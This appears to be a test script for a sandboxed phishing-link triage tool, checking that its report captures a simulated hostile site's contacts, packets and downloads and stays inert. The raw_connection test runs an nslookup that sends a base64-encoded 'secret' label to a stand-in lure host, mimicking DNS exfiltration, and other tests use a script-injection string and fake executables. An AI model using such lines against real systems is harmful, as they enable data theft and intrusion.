#!/bin/sh
# A hostile site in a clone: what is seen from outside it, and the report of examples/triage.sh.
# shellcheck disable=SC2016 source=t/lib.sh
. "$(dirname "$0")/lib.sh"
# shellcheck source=t/tools/guest.sh
. "$top/t/tools/guest.sh"
# shellcheck source=t/tools/shot.sh
. "$top/t/tools/shot.sh"
# shellcheck source=t/tools/lure.sh
. "$top/t/tools/lure.sh"

need tcpdump
start_sites
start_lure
set -- --dns 127.0.0.1:5300 --allow 127.0.1.0/24

triage() {
	echo '<hxxp://short[.]test:8010/go?https://lure[.]test:8453/>' >links.txt
	SHOT_OPTIONS="--wait-expr window.done --timeout ${FCVM_TEST_TIMEOUT:-5m}" "$top/examples/triage.sh" links.txt out "$@"
	tells_all out/results.jsonl
	holds out/results.jsonl '.[0] | [.contacts_cut, .pcap_cut, .shot.cut, .shot.partial] | all(. == null)'
}

# column TITLE N: of one of the report's tables.
column() {
	sed -n "/<h2>$1/,/<\/table>/p" out/1.html | grep '<td>' | sed 's/<\/t[dr]>//g' | awk -F'<td>' "{ print $2 }" | sort -u
}

matches_the_logs() {
	column Requests '$4 ~ /^net::/ ? "" : $3' | grep . | sed 's/hxxp/http/g' >reported
	served | diff - reported
	{
		jq -r 'select(.url) | "\(.address) \(.port) yes"' lure.jsonl
		printf '%s\n' "127.0.1.6 8011 yes" "10.9.8.7 443 NO" "did not resolve  yes"
	} | sort -u >wanted
	column Contacts '$3, $4, $6' | diff wanted -
	is "$(column Contacts '$2' | xargs)" "$(jq -r '.name // empty' lure.jsonl | sort -u | xargs)"
	for text in 'MZ\0\0377/file/by-link.exe' 'MZ\0\0377/file/by-frame.zip' 'from a blob' 'from data'; do
		printf %b "$text" | sha256sum | cut -c-64
	done | sort >wanted
	column Downloads '$5' | diff wanted -
	(cd out/*.downloads && sha256sum ./*) | cut -c-64 | diff wanted -
}

is_inert() {
	has out/1.html 'Sign in &lt;script&gt;alert(1)'
	is "$(grep -o '<[a-z0-9]*' out/1.html | sort -u | tr -d '<' | xargs)" "h1 h2 img meta p style table td th title tr"
	is "$(grep -ci 'https\?://' out/1.html)" 0
	fc-clone out/1.html | shoot --full-page -o report.jpg >report.jsonl
	holds report.jsonl '.[0].shot | .failed_requests == [] and .console_errors == []'
	is "$(colour_at report.jpg 640 600)" 0000FF
	keep_picture report.jpg triage
}

# packets FILE [OPTION...]. As root, tcpdump changes to a user that the test's namespace may not have.
packets() {
	file=$1
	shift
	unshare --user tcpdump "$@" -nr - <"$file"
}

has_packets() {
	is "$(stat -c %a out/*.pcap)" 600
	packets out/*.pcap -A >packets.txt
	has packets.txt 'A? gone.test.'
	has packets.txt 'GET /missing-in-popup'
	has packets.txt 'host 10.9.8.7 unreachable - admin prohibited'
}

long_url() {
	echo "$site/html?<body><script>new Image().src='/x?'+'http://a/'.repeat(20000)</script>" | sed 's/+/%2B/' >long.txt
	SHOT_OPTIONS="--timeout ${FCVM_TEST_TIMEOUT:-5m}" prlimit --data=$((2 << 30)) "$top/examples/triage.sh" long.txt long --allow 127.0.0.1:8000
	grep -E '\.\.\. \(180[0-9]{3} characters\)' long/1.html
}

raw_connection() {
	fc-netslot --contacts --pcap "$@" about:blank | fc-clone --keep >line
	id=$(jq -r .clone.id line)
	in_guest sh -c 'wget -qO /dev/null "http://files.test:8010/file/a?70000000"; nc 192.168.7.7 22; ping -c 1 -W 1 224.0.0.9
		nslookup -type=a c2VjcmV0.lure.test; nslookup -type=a popup.test; :'
	shoot -f none --name raw <line >raw.jsonl 2>err
	holds raw.jsonl '.[0].contacts | map([.address, .port, .protocol, .names, .allowed, .resolved]) == [
		["127.0.1.7", 8010, "tcp", ["files.test"], true, null], ["192.168.7.7", 22, "tcp", [], false, null],
		["224.0.0.9", null, "icmp", [], false, null], [null, null, "dns", ["c2VjcmV0.lure.test"], true, false],
		[null, null, "dns", ["popup.test"], true, true]]'
	holds raw.jsonl '.[0] | .pcap_cut and .contacts_cut == null'
	has err 'is not whole'
	packets raw.pcap >/dev/null
	[ "$(stat -c %s raw.pcap)" -le $((64 << 20)) ]
	fc-clone rm "$id"
}

stalled() {
	served | grep -q /stall$
}

killed_guest() {
	fc-netslot --contacts --pcap "$@" http://lure.test:8010/stalls.html | fc-clone | tee line |
		shoot --evidence -o dead.jpg >dead.jsonl &
	eventually 300 stalled
	kill -KILL "$(fc-clone ls | jq --slurpfile line line 'select(.clone.id == $line[0].clone.id).clone.pid')"
	exits 1 wait $!
	holds dead.jsonl '.[0] | (.contacts | map(.names[]) == ["lure.test"]) and (.error.evidence.files | keys == ["har", "pcap"])'
	packets dead.failed.pcap -A | grep 'GET /stall '
}

check "triage.sh opens a link as analysts write it, and hears from every part of the page" triage "$@"
check "its report matches the servers' logs" matches_the_logs
check "the report is text and one picture, and loads nothing" is_inert
check "tcpdump reads the packets" has_packets
check "what root in the guest does is listed, and a long record is cut and flagged" raw_connection "$@"
check "the record outlives a VM that is killed" killed_guest "$@"
check "a page's very long URL is cut short in the report" long_url
done_testing
